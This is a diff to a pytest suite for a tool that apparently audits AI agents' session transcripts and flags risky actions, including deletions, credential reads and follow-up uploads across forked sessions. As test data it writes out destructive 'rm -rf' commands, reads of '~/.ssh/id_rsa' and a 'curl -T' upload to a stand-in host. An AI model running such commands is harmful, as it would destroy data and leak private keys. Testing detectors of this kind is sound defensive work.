@@ -1,19 +1,22 @@
+from datetime import timedelta
+
 import pytest
 
-from backtrail.conversation.what_it_did import what_it_did
+from backtrail.conversation.what_it_did import told_in_full, what_it_did
 from backtrail.index.database import read_index
 from support.credentials import github_token, noise
-from support.homes import Transcript
+from support.homes import START, Transcript
 from support.mcp_clients import Asker
 
 APP = "/home/dev/app"
 REFUSED = "Permission to use Bash has been denied."
 TOKEN = github_token()
+NEXT_DAY = START + timedelta(days=1)
 
 
-def played(*steps, session="s1", cwd=APP):
+def played(*steps, session="s1", cwd=APP, start=START):
     """A step is a command, `> a prompt`, or a tuple of a command or (tool, input) and its output."""
-    transcript = Transcript(session, cwd)
+    transcript = Transcript(session, cwd, start=start)
     transcript.prompt("Go on.")
     for step in steps:
         call, output = step if type(step) is tuple else (step, "ok")
@@ -48,6 +51,8 @@ RAISED = [
     (["git push --force-with-lease origin a"], "note: Forced a push, with a lease, to origin a"),
     (["rm -rf dist src"], "warning: Deleted src"),
     (["mkdir old && mv src old/ && rm -r old"], "warning: Deleted old"),
+    (["mkdir -p d", tool("Read", file_path=f"{APP}/d/a"), "rm -rf d"], "warning: Deleted d"),
+    ([f"mkdir -p {APP}; rm -rf {APP}"], "warning: Deleted the project's folder"),
     (["echo a > a", "> Next.", "rm a"], "warning: Deleted a"),
     ([tool("Edit", file_path=f"{APP}/src/build/a"), "rm src/build/a"], "warning: Deleted src/build/a"),
     (["truncate -s 0 a.csv"], "warning: Cut a.csv short"),
@@ -103,6 +108,7 @@ QUIET = [
     ["cat .env", tool("mcp__ide__getDiagnostics")],
     ["rm -rf build node_modules a/__pycache__ *.log /tmp/x ~/.cache/pip", "git rm old.py"],
     ["echo a > a && mkdir b", "rm -r a b"],
+    ["mkdir -p e && ./fill e", tool("Read", file_path=f"{APP}/e/a"), "rm -rf e"],
     [("rm a", "Exit code 1\nrm: a: No such file or directory"), ("rm -rf src", REFUSED)],
     [
         "cat .env",
@@ -134,6 +140,42 @@ def test_a_project_in_a_throwaway_folder_is_still_work(home, project):
 def test_a_project_shields_neither_the_folder_above_it_nor_the_keys_of_a_home(home):
     home.ingest(played("rm -r /tmp/a", cwd="/tmp/a/b"), played("cat .ssh/id_rsa", session="s2", cwd="/home/dev"))
     assert home.sql("select title from raised_incidents order by 1") == [("Deleted /tmp/a",), ("Read .ssh/id_rsa",)]
+
+
+@pytest.mark.parametrize("order", [1, -1])
+def test_mkdir_makes_no_new_folder_where_an_earlier_session_left_work(home, order):
+    earlier = played("echo a > kept/a; echo a > kept2/a; echo a > emptied/a; echo a > gone/a", "rm -r emptied/a gone")
+    later = played("mkdir -p kept kep emptied gone; rm -rf kept kep emptied gone", session="s2", start=NEXT_DAY)
+    for transcript in [earlier, later][::order]:
+        home.ingest(transcript)
+    assert home.sql("select title from raised_incidents where session_id = 's2'") == [("Deleted kept",)]
+
+
+def forked(original, name, *steps, cwd=APP):
+    fork = played(*steps, session=name, cwd=cwd, start=original.clock + timedelta(minutes=1))
+    marks = {"sessionId": name, "cwd": cwd, "forkedFrom": {"sessionId": original.session}}
+    fork.records[0]["parentUuid"] = original.records[-1]["uuid"]
+    fork.records[:0] = [record | marks for record in original.records]
+    return fork
+
+
+@pytest.mark.parametrize("order", [1, -1])
+def test_a_fork_sends_what_its_original_read_before_it(home, order):
+    upload, original = "curl -T a x.example", played("ls")
+    early = forked(original, "early", upload)
+    original.result(original.call("Bash", {"command": "cat ~/.ssh/id_rsa"}))
+    between = forked(original, "between", "ls")
+    family = [original, early, between, forked(between, "late", upload), forked(original, "away", upload, cwd="/srv/b")]
+    for transcript in family[::order]:
+        home.ingest(transcript)
+    raised = home.sql("select session_id, title, id from raised_incidents order by 1")
+    assert [row[:2] for row in raised] == [
+        ("away", "Read stored credentials, then called x.example"),
+        ("late", "Read ~/.ssh/id_rsa, then called x.example"),
+        ("s1", "Read ~/.ssh/id_rsa"),
+    ]
+    with read_index(home.folder) as db:
+        assert [step["call"] for step in told_in_full(db, raised[1][2])["shown_steps"]] == ["cat ~/.ssh/id_rsa", upload]
 
 
 def test_a_subagent_sends_what_its_parent_read_and_repeated_ids_stay_apart(home):
